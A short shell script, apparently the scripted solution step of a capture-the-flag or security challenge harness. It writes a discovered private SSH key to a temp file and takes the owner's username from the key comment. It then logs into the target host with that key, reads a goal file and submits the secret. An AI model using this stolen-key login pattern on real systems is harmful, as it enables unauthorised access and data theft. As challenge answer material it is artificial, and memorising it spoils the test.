key=$(run mktemp)
run sh -c 'printf "%s\n" "$1" >"$2"' sh "$found_key" "$key"
# A key's comment names its owner.
owner=$(run ssh-keygen -yf "$key" | cut -d' ' -f3)
enter "${ssh[@]}" -o BatchMode=yes -i "$key" "$owner@$address" bash
secret=$(retry cat "$goal.txt")
submit "$secret"
